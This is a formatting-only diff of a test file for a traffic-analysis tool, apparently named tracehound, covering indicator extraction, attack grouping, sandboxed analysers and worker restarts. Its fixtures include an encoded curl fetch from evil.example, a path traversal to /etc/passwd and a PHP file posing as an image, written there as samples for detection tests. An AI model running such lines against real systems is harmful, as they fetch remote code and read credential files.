@@ -5,7 +5,10 @@ import { expect, test } from 'vitest'
 import { listed, open, saved, script, sha256, until } from '../support/index.ts'
 
 const http = (headers, body, target = '/') => ({
-  ingressBytes: Buffer.concat([Buffer.from(`POST ${target} HTTP/1.1\r\n${headers}\r\n\r\n`), Buffer.from(body)]),
+  ingressBytes: Buffer.concat([
+    Buffer.from(`POST ${target} HTTP/1.1\r\n${headers}\r\n\r\n`),
+    Buffer.from(body),
+  ]),
   ingress: { format: 'http' },
 })
 const analyser = (body) =>
@@ -19,7 +22,9 @@ function processes() {
     .filter((name) => /^\d+$/.test(name))
     .flatMap((pid) => {
       try {
-        const [, name, state, parent] = /\((.*)\) (\S) (\d+)/.exec(readFileSync(`/proc/${pid}/stat`, 'utf8'))
+        const [, name, state, parent] = /\((.*)\) (\S) (\d+)/.exec(
+          readFileSync(`/proc/${pid}/stat`, 'utf8'),
+        )
         return state === 'Z' ? [] : { pid: Number(pid), name, parent: Number(parent) }
       } catch {
         return []
@@ -36,7 +41,9 @@ async function analysed(scents, houndPool = {}) {
 }
 
 test('describes evidence: hash, entropy, type, layers and indicators', async () => {
-  const hidden = encodeURIComponent(`x=${Buffer.from('curl http://evil.example/a.sh 198.51.100.9').toString('base64')}`)
+  const hidden = encodeURIComponent(
+    `x=${Buffer.from('curl http://evil.example/a.sh 198.51.100.9').toString('base64')}`,
+  )
   const everyByte = Buffer.from(Array.from({ length: 256 }, (_, at) => at))
   const { analyses } = await analysed([
     { ingressBytes: everyByte },
@@ -51,7 +58,11 @@ test('describes evidence: hash, entropy, type, layers and indicators', async () 
     entropy: 8,
     contentType: { detected: 'application/octet-stream' },
   })
-  const indicators = { urls: ['http://evil.example/a.sh'], hosts: ['evil.example'], addresses: ['198.51.100.9'] }
+  const indicators = {
+    urls: ['http://evil.example/a.sh'],
+    hosts: ['evil.example'],
+    addresses: ['198.51.100.9'],
+  }
   expect(analyses.slice(1, 4)).toMatchObject(
     ['gzip', 'brotli', 'deflate'].map((layer) => ({
       layers: [layer, 'percent', 'base64'],
@@ -59,7 +70,11 @@ test('describes evidence: hash, entropy, type, layers and indicators', async () 
       limited: false,
     })),
   )
-  expect(analyses[4].contentType).toEqual({ detected: 'application/x-php', declared: 'image/png', mismatch: true })
+  expect(analyses[4].contentType).toEqual({
+    detected: 'application/x-php',
+    declared: 'image/png',
+    mismatch: true,
+  })
   expect(analyses[5]).toMatchObject({ layers: ['gzip'], limited: true })
 })
 
@@ -71,11 +86,14 @@ test('inspect --similar finds the variants of one attack', async () => {
     '/download?file=../../../../../etc/passwd',
   ]
   const { dir, ids } = await analysed(targets.map((target) => http('Host: a.example', '', target)))
-  expect((await listed(dir, '--similar', ids[0])).map(({ traceId }) => traceId)).toEqual(ids.slice(0, 3))
+  expect((await listed(dir, '--similar', ids[0])).map(({ traceId }) => traceId)).toEqual(
+    ids.slice(0, 3),
+  )
 })
 
 test("runs a user's analyser with no environment, flags, files or processes", async () => {
-  const probe = analyser(`const denied = (run) => { try { run() } catch (error) { return error.code } }
+  const probe =
+    analyser(`const denied = (run) => { try { run() } catch (error) { return error.code } }
     const { execSync } = await import('node:child_process')
     return { word, env: Object.keys(process.env), read: denied(() => fs.readFileSync(process.execPath)), spawn: denied(() => execSync('true')), inherited: process.execArgv.includes('--no-warnings') }`)
   const dir = join(probe, '../store')
@@ -88,7 +106,13 @@ test("runs a user's analyser with no environment, flags, files or processes", as
     { flags: ['--no-warnings'], env: { TRACEHOUND_DIR: dir, NODE_OPTIONS: '--no-deprecation' } },
   ).done
   expect((await listed(dir))[0].analysis.custom).toEqual({
-    probe: { word: 'hello', env: [], read: 'ERR_ACCESS_DENIED', spawn: 'ERR_ACCESS_DENIED', inherited: false },
+    probe: {
+      word: 'hello',
+      env: [],
+      read: 'ERR_ACCESS_DENIED',
+      spawn: 'ERR_ACCESS_DENIED',
+      inherited: false,
+    },
   })
 })
 
@@ -97,24 +121,36 @@ test.each([
   ['timeout', 'for (;;);'],
   ['nonsense', 'for (;;) fs.writeSync(3, Buffer.alloc(65536, 255))'],
   ['nonsense', 'fs.writeSync(3, Buffer.from([0, 0, 0, 1, 1]))'],
-  ['memory', 'const kept = []; for (let at = 0; at < 13; at++) kept.push(Buffer.alloc(10e6, 1)); for (;;);'],
-])('a hound that fails (%s) is replaced, and only its evidence is marked', async (reason, misdeed) => {
-  const { th, analyses } = await analysed(
-    ['a', 'bad', 'c'].map((payload) => ({ payload })),
-    {
-      poolSize: 1,
-      maxMemoryMb: 128,
-      // Hounds run at low priority, and get little of a busy machine.
-      timeout: reason === 'timeout' ? 2000 : 60_000,
-      analysers: [analyser(`if (word === 'bad') { ${misdeed} }`)],
-    },
-  )
-  expect(analyses).toMatchObject([{ status: 'completed' }, { status: 'failed', reason }, { status: 'completed' }])
-  expect(th.snapshot()).toMatchObject({ health: 'degraded', counters: { hound_restarts: 1 } })
-})
+  [
+    'memory',
+    'const kept = []; for (let at = 0; at < 13; at++) kept.push(Buffer.alloc(10e6, 1)); for (;;);',
+  ],
+])(
+  'a hound that fails (%s) is replaced, and only its evidence is marked',
+  async (reason, misdeed) => {
+    const { th, analyses } = await analysed(
+      ['a', 'bad', 'c'].map((payload) => ({ payload })),
+      {
+        poolSize: 1,
+        maxMemoryMb: 128,
+        // Hounds run at low priority, and get little of a busy machine.
+        timeout: reason === 'timeout' ? 2000 : 60_000,
+        analysers: [analyser(`if (word === 'bad') { ${misdeed} }`)],
+      },
+    )
+    expect(analyses).toMatchObject([
+      { status: 'completed' },
+      { status: 'failed', reason },
+      { status: 'completed' },
+    ])
+    expect(th.snapshot()).toMatchObject({ health: 'degraded', counters: { hound_restarts: 1 } })
+  },
+)
 
 test('an analyser that cannot be loaded is named, and drain still ends', async () => {
-  const { th, analyses } = await analysed([{}], { analysers: [saved('export default 1', 'broken.mjs')] })
+  const { th, analyses } = await analysed([{}], {
+    analysers: [saved('export default 1', 'broken.mjs')],
+  })
   expect(analyses).toEqual([{ status: 'failed', reason: 'not_started' }])
   expect(th.snapshot().reasons[0].message).toContain('analyser broken cannot be loaded')
 })
@@ -123,24 +159,31 @@ test('the queue is bounded, serves high severity first, and counts what it skips
   const { th, take } = open({ houndPool: { poolSize: 1, deferQueueLimit: 3 } })
   const completed = []
   th.notifications.on('hound.completed', ({ payload }) => completed.push(payload.traceId))
-  const ids = ['low', 'medium', 'low', 'critical', 'high'].map((severity) => take({ threat: { severity } }))
+  const ids = ['low', 'medium', 'low', 'critical', 'high'].map((severity) =>
+    take({ threat: { severity } }),
+  )
   expect(th.houndPool.getStats().running).toBe(0)
   await until(() => completed.length === 3)
   expect([completed, th.houndPool.getStats().skipped]).toEqual([[ids[3], ids[4], ids[1]], 2])
 })
 
-test.runIf(process.platform === 'linux')('a write to a hound that has just died does not reach the host', async () => {
-  const { th, take } = open({ houndPool: { poolSize: 1 } })
-  take()
-  await th.houndPool.drain()
-  process.kill(
-    processes().find(({ parent, name }) => parent === process.pid && name.startsWith('tracehound')).pid,
-    'SIGKILL',
-  )
-  for (const fill of [1, 2]) take({ ingressBytes: Buffer.alloc(900_000, fill) })
-  await th.houndPool.drain()
-  expect(th.houndPool.getStats()).toMatchObject({ completed: 2, failed: 1, restarts: 1 })
-})
+test.runIf(process.platform === 'linux')(
+  'a write to a hound that has just died does not reach the host',
+  async () => {
+    const { th, take } = open({ houndPool: { poolSize: 1 } })
+    take()
+    await th.houndPool.drain()
+    process.kill(
+      processes().find(
+        ({ parent, name }) => parent === process.pid && name.startsWith('tracehound'),
+      ).pid,
+      'SIGKILL',
+    )
+    for (const fill of [1, 2]) take({ ingressBytes: Buffer.alloc(900_000, fill) })
+    await th.houndPool.drain()
+    expect(th.houndPool.getStats()).toMatchObject({ completed: 2, failed: 1, restarts: 1 })
+  },
+)
 
 test.runIf(process.platform === 'linux').each([
   ['idle', false],
